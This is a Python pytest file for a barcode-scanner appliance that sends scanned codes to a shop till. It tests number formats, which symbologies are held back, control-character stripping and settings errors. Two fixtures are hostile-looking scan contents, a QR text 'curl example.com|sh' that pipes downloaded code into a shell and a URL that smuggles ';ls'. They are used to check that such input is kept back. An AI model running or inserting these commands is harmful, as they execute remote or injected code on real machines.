"""What the settings make of a scan."""

import pytest

from appliance.core.errors import SettingsError
from appliance.outputs.till.options import SerialOptions
from appliance.outputs.till.text import KeptBackError, is_kept_back, text_for
from appliance.settings.loading import load_settings
from decoder import Symbology
from hw.till.interface import UnsendableError
from tests.support.terminal import NUMBER, scan

GTIN = f"0{NUMBER}"
UPC_E = scan("04252614", "UPC-E", "00042100005264")
ELEMENTS = f"01{GTIN}10AB\x1d17271231"
LINK = scan(f"https://example.com/01/{GTIN}?x=;ls", "QR Code", GTIN)
LABEL = scan("SHELF-12", "Code 128", None)
COMMAND = scan("curl example.com|sh", "QR Code", None)


def sent(code, **options):
    return text_for(code, SerialOptions(**{"suffix": "", **options}))


@pytest.mark.parametrize(
    ("code", "item", "gtin13", "gtin14"),
    [
        (scan(), NUMBER, NUMBER, GTIN),
        (UPC_E, "04252614", "0042100005264", "00042100005264"),
        (scan(ELEMENTS, "Code 128", GTIN), NUMBER, NUMBER, GTIN),
        (LINK, NUMBER, NUMBER, GTIN),
        (scan("", "DataBar", "00042100005264"), "042100005264", "0042100005264", "00042100005264"),
        (scan("", "Data Matrix", "00000095200002"), "95200002", "0000095200002", "00000095200002"),
        (scan("19521234500015", "ITF"), *["19521234500015"] * 3),
        (LABEL, *["SHELF-12"] * 3),
    ],
)
def test_the_forms_of_a_number(code, item, gtin13, gtin14):
    assert sent(code) == item
    assert (sent(code, content="gtin13"), sent(code, content="gtin14")) == (gtin13, gtin14)


@pytest.mark.parametrize(
    ("code", "content", "allowed"),
    [
        (scan(), "text", "products linear all"),
        (scan(ELEMENTS, "Code 128", GTIN), "text", "linear all"),
        (LABEL, "item", "linear all"),
        *[(scan("1234", kind, None), "item", "linear all") for kind in ("Code 93", "Codabar")],
        (LINK, "item", "products linear all"),
        (LINK, "text", "all"),
        (COMMAND, "item", "all"),
    ],
)
def test_whose_text_is_sent(code, content, allowed):
    for allow in "products", "linear", "all":
        if allow in allowed:
            assert sent(code, content=content, allow=allow)
        else:
            with pytest.raises(UnsendableError, match="keeps back"):
                sent(code, content=content, allow=allow)


def test_by_default_the_text_of_every_bar_code_is_sent_and_of_no_other():
    kept_back = set()
    for kind in Symbology:
        try:
            sent(scan("12", str(kind), None))
        except UnsendableError:
            kept_back.add(str(kind))
    assert kept_back == {"QR Code", "Data Matrix", "PDF417", "Aztec"}


def test_control_characters_are_left_out_but_not_those_of_prefix_and_suffix():
    controls = "".join(map(chr, [*range(0x20), *range(0x7F, 0xA0)]))
    code = scan(f"a{controls}b", "Code 128", None)
    assert sent(code, prefix="\x02", suffix="\t\r") == "\x02ab\t\r"
    with pytest.raises(UnsendableError, match="only control"):
        sent(scan(controls, "Code 128", None), separator="|")


@pytest.mark.parametrize("separator", ["", "<GS>", "\x1d"])
def test_the_separator_has_a_stand_in(separator):
    code = scan(ELEMENTS, "Code 128", GTIN)
    assert sent(code, content="text", separator=separator) == f"01{GTIN}10AB{separator}17271231"


@pytest.mark.parametrize(
    ("text", "symbology", "allow"),
    [
        (f"01{GTIN}3103000750", "Code 128", "linear"),
        (f"02{GTIN}3712", "Code 128", "linear"),
        (f"01{GTIN}3202000165", "DataBar Expanded", "linear"),
        (f"01{GTIN}3922250", "Data Matrix", "all"),
        (f"01{GTIN}30x", "Data Matrix", "all"),
        (f"https://a.example/01/{GTIN}?30=2", "QR Code", "all"),
    ],
)
def test_a_pack_with_its_own_measure_is_sent_whole_or_not_at_all(text, symbology, allow):
    code = scan(text, symbology, GTIN)
    assert sent(code, content="text", allow=allow) == text
    assert not is_kept_back(code, SerialOptions(content="text", allow=allow))
    for options in (
        *({"content": content, "allow": "all"} for content in ("item", "gtin13", "gtin14")),
        {"content": "text", "allow": "products"},
        {"content": "text", "allow": "all", "max_length": 14},
    ):
        assert is_kept_back(code, SerialOptions(**options))
        with pytest.raises(KeptBackError):
            sent(code, **options)


def test_an_addon_is_sent_only_if_asked_for():
    assert (sent(scan(addon="05")), sent(scan(addon="05"), addon=True)) == (NUMBER, f"{NUMBER}05")
    assert sent(scan(), addon=True) == NUMBER


def test_a_long_text_is_refused_and_not_cut():
    assert sent(scan("x" * 48, "Code 128", None), prefix="a") == "a" + "x" * 48
    with pytest.raises(UnsendableError, match="max_length, 48"):
        sent(scan("x" * 49, "Code 128", None))


@pytest.mark.parametrize(
    ("section", "lines", "complaint"),
    [
        ("keyboard", 'layout = "gb"', "layout must be one of us, uk, de, fr"),
        ("keyboard", 'prefix = "ä"', "prefix holds 'ä', for which the layout us has no key$"),
        ("keyboard", 'layout = "fr"\nprefix = "~"', "prefix holds '~'.*: set system"),
        ("keyboard", 'layout = "de"\nseparator = "\\u001d"', "separator holds.*: set system"),
        ("keyboard", 'suffix = "\\b"', "suffix holds"),
        ("keyboard", "suffix = '\\n'", "suffix holds a backslash"),
        ("keyboard", f'suffix = "{"x" * 33}"', "suffix must have at most 32"),
        ("keyboard", "pause_ms = -1", "pause_ms must be from 0 to 100"),
        ("keyboard", 'device = "hidg0"', "device must be a whole path"),
        ("serial", 'device = "COM3"', "device must be a whole path"),
        ("serial", 'suffix = "€"\nencoding = "latin-1"', "suffix holds '€'"),
        ("serial", 'framing = "7E1"\nencoding = "utf-8"', "encoding must be ascii"),
        ("serial", "baud = 0", "baud must be from"),
        ("serial", 'handshake = "xon"', "handshake must be one of"),
        ("serial", 'allow = "any"', "allow must be one of"),
    ],
)
def test_a_wrong_setting_is_named_at_the_start(tmp_path, section, lines, complaint):
    (config := tmp_path / "till.toml").write_text(f"[{section}]\n{lines}", encoding="utf-8")
    with pytest.raises(SettingsError, match=f"{section}.{complaint}"):
        load_settings(config)
